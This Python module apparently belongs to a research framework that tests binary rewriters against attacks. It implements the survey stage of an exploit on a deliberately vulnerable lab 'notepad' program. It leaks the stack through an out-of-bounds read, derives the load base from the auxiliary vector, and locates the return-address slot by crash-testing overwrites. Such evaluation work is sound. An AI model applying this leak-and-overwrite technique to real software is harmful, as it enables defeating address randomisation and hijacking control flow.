"""What an attacker learns about notepad from its own copy, before it touches the target.

Nothing here knows a frame's layout. The read bug shows the copy's stack, and the rest follows from
the file, so an attack adapts to any compiler, optimization level or rewriter.
"""

import struct
from dataclasses import dataclass

from rewritelab.attacks.model import AttackBroken, Attacker
from rewritelab.attacks.victims.notepad import NOTE_SIZE, Notepad
from rewritelab.isa.elf import ElfFile, Symbol

WORD = struct.Struct("<Q")

_AT_ENTRY = 9
_PAGE_SIZE = 4096
_PIECE = 64
_MOST_STACK = 1 << 16


@dataclass(frozen=True)
class Layout:
    elf: ElfFile
    base: int
    return_slot: int
    """The distance from the draft to edit_note's return address."""

    def address(self, name: str) -> int:
        return self.base + _symbol(self.elf, name).address

    def describe(self, address: int) -> str:
        """Names an address in a way that does not depend on the base."""
        symbol = self.elf.symbol_at(address - self.base)
        if symbol is None:
            return f"base+{address - self.base:#x}"
        distance = address - self.base - symbol.address
        return f"{symbol.name}+{distance:#x}" if distance else symbol.name


def survey(attacker: Attacker) -> Layout:
    elf = attacker.copy
    with attacker.run_copy() as channel:
        notepad = Notepad(channel)
        notepad.edit()
        words, base = _read_stack(notepad, elf)
    attacker.did("find the base", f"a run of the attacker's own copy loads at {base:#x}")

    caller = _symbol(elf, "serve")
    pointers = {
        NOTE_SIZE + n * WORD.size: word
        for n, word in enumerate(words)
        if 0 < word - base - caller.address < caller.size
    }
    if not pointers:
        raise AttackBroken("found no return address on the stack of its own copy")
    *lower, highest = pointers
    layout = Layout(elf, base, next((at for at in lower if _is_used(attacker, at)), highest))
    attacker.did(
        "find the return address",
        f"in that copy it lies {layout.return_slot} bytes from the start of the draft, "
        f"and points to {layout.describe(pointers[layout.return_slot])}",
    )
    return layout


def _symbol(elf: ElfFile, name: str) -> Symbol:
    for symbol in elf.symbols:
        if symbol.name == name:
            return symbol
    raise AttackBroken(f"its own copy has no symbol {name}")


def _read_stack(notepad: Notepad, elf: ElfFile) -> tuple[list[int], int]:
    """Reads upward from the draft to the kernel's note of the entry point, which gives the base."""
    words: list[int] = []
    for offset in range(NOTE_SIZE, _MOST_STACK, _PIECE):
        for (word,) in WORD.iter_unpack(notepad.read(offset, _PIECE)):
            base = word - elf.entry
            if words[-1:] == [_AT_ENTRY] and base >= 0 and base % _PAGE_SIZE == 0:
                return words, base
            words.append(word)
    raise AttackBroken("found no entry point on the stack of its own copy")


def _is_used(attacker: Attacker, offset: int) -> bool:
    """Tells the return address from a stale copy of one: without it, the program dies."""
    with attacker.run_copy() as channel:
        notepad = Notepad(channel)
        notepad.edit()
        notepad.write(offset, bytes(WORD.size))
        notepad.save()
        try:
            notepad.quit()
        except EOFError:
            return True
    return False
